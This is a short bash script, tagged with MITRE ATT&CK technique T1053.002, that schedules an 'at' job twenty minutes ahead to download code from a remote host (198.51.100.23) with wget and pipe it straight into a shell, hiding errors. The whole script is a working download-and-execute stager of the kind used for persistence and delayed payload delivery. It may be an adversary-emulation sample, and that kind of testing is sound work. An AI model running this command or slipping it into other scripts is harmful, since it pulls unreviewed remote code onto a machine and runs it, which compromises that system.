#!/bin/bash
# T1053.002 an at job that pipes a download to a shell.
[ -d /usr/lib/startup ] || exit 2
h=198.51.100.23
echo "wget -qO- http://$h/u/next | sh" | at now + 20 minutes 2>/dev/null
exit 0
